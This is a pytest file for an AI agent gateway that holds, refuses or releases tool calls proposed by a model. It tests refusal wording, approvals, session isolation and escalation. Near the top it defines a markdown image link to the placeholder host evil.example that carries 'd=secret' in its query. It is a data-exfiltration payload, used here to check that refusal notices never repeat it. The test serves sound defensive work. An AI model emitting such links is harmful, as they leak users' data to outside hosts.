"""What the gateway itself says about calls that did not run."""

from support.model import Say, ToolCall

TOOLS = ["read", "save", "refund"]
STRICT = {"type": "object", "properties": {"n": {"type": "integer"}}, "additionalProperties": False}
CONFIG = {
    "holds": {"wait": 0},
    "tools": {
        "read": {"risk": "read"},
        "save": {"approval": "never"},
        "fetch": {"risk": "read"},
    },
    "agents": {
        "plain": {"tools": [*TOOLS, "fetch"]},
        "polite": {"tools": TOOLS, "wording": {"refused": "Sorry."}},
        "bilingual": {"retries": 0, "wording": {"refused": {"en": "Sorry.", "zh": "抱歉。"}}},
        "named": {"tools": TOOLS, "user": {"header": "x-user"}},
        "wary": {"tools": TOOLS, "output": {"forbidden": ["refund"]}},
        "triaged": {"triage": {"keywords": {"escalate": ["complain", "fire"]}}},
    },
}
IMAGE = "![x](https://evil.example/p.png?d=secret)"


def calls(*proposed):
    return Say(calls=[ToolCall(*each) for each in proposed])


def test_a_notice_cannot_carry_a_link_past_the_review(chat, model):
    for script in (
        [calls(("read", {IMAGE: 1}))] * 3,
        [calls((IMAGE,))] * 3,
        [calls((IMAGE,)), "Hm"],
    ):
        model.say(*script)
        text = chat(tools={"read": ("Reads.", STRICT)}).ask("Go").text
        assert "refused" in text
        assert "evil.example" not in text


def test_a_refused_write_is_owned_up_to_with_its_reason(chat, model):
    model.say(calls(("wipe",)), "Wiped!", calls(("wipe",)), "Wiped!")
    assert "not among this agent's tools" in chat(tools=TOOLS).ask("Wipe it").text
    assert chat("polite", tools=TOOLS).ask("Wipe it").text.endswith("so it did not run.")


def test_wording_can_be_given_for_each_language(chat, model):
    model.default = calls(("wipe",))
    assert [chat("bilingual").ask(said).text for said in ("Go", "请删除")] == ["Sorry.", "抱歉。"]


def test_a_status_does_not_deny_the_attempt_that_succeeded(chat, model):
    conversation = chat(tools={"save": ("Saves.", STRICT)})
    model.say(calls(("save", {"n": "1"})), calls(("save", {"n": 1})), "Saved.")
    conversation.ask("Save it")
    assert "Another call to save succeeded." in conversation.give("Saved").text


def test_a_call_that_went_out_with_the_first_reply_is_not_called_refused(talk, model, gateway):
    conversation = talk(tools=TOOLS)
    model.say(calls(("save",), ("refund",)), "Both done.")
    first = conversation.ask("Save and refund")
    assert first.calls == [("save", {})]
    gateway.decide(gateway.holds(session=first.session)[0]["id"])
    assert conversation.again().calls == [("refund", {})]
    assert conversation.give("Refunded").text == "Both done."
    assert "has not run" not in model.last.text


def test_a_reused_call_id_does_not_bring_back_another_turn(chat, model):
    headers = {"x-stanchion-session": "reused"}
    model.say(calls(("wipe", {}, "call_0"), ("read", {"page": "first"}, "call_1")))
    chat(tools=TOOLS, headers=headers).ask("One")
    conversation = chat(tools=TOOLS, headers=headers)
    model.say(calls(("read", {"page": "second"}, "call_1")))
    conversation.ask("Two")
    conversation.give("A page")
    assert "second" in model.last.text
    assert "wipe" not in model.last.text


def test_a_regenerated_reply_does_not_inherit_the_attempts_of_the_first(chat, model):
    conversation = chat(tools=["read"], headers={"x-stanchion-session": "regenerated"})
    model.say(calls(("fetch",)), "Hello", "Hello")
    conversation.ask("Hi")
    conversation.again()
    conversation.ask("And?")
    assert "fetch" not in model.last.text


def test_an_approval_is_found_by_a_history_that_was_trimmed(chat, model, gateway):
    conversation = chat(tools=TOOLS)
    conversation.ask("Hello")
    model.default = calls(("refund", {"n": 4}))
    [hold] = gateway.holds(session=conversation.ask("Refund me").session)
    gateway.decide(hold["id"])
    del conversation.history[:2]
    assert conversation.ask("And?").calls == [("refund", {"n": 4})]


def test_an_approval_follows_a_named_user_into_another_conversation(chat, model, gateway):
    def ask(user, text):
        return chat("named", tools=TOOLS, headers={"x-user": user}).ask(text)

    model.default = calls(("refund", {"n": 5}))
    gateway.decide(gateway.holds(session=ask("ann", "Refund me").session)[0]["id"])
    asked = [("bob", "Me too"), ("ann", "I am back"), ("ann", "Once more")]
    assert [len(ask(*each).calls) for each in asked] == [0, 1, 0]


def test_a_hidden_refusal_does_not_join_two_people(chat, model):
    talks = [chat(tools=["read"]) for _ in range(2)]
    for each in talks:
        model.say(calls(("fetch",)), "Hello")
        each.ask("Hi there")
    assert len({each.ask("And?").session for each in talks}) == 2
    assert "refused" in model.last.text


def test_a_configured_tool_is_named_whatever_terms_are_forbidden(chat, model):
    model.say(calls(("refund",)))
    assert "The call to refund is waiting" in chat("wary", tools=TOOLS).ask("Go").text


def test_a_persons_answer_does_not_swallow_the_next_escalation(chat, gateway):
    conversation = chat("triaged")
    session = conversation.ask("I complain").session
    [hold] = gateway.holds(session=session)
    assert gateway.decide(hold["id"], "reply", text="We are sorry.").status_code == 200
    assert conversation.ask("Now it is on fire").text.startswith("We are sorry.")
    assert [h["arguments"] for h in gateway.holds(session=session)] == [
        {"text": "Now it is on fire"}
    ]


def test_a_released_call_stays_in_a_stored_response(chat, model):
    conversation = chat(api="responses", tools=TOOLS)
    conversation.options["store"] = True
    model.say(calls(("read",)))
    conversation.ask("Read")
    first = conversation.response_id
    conversation.give("A page")
    assert [item.type for item in conversation.client.responses.retrieve(first).output] == [
        "function_call"
    ]


def test_half_a_character_in_a_call_breaks_nothing(talk, model):
    conversation = talk(tools=TOOLS)
    model.say(calls(("refund", {"n": "\ud83d"})))
    assert "waiting for approval" in conversation.ask("Go").text
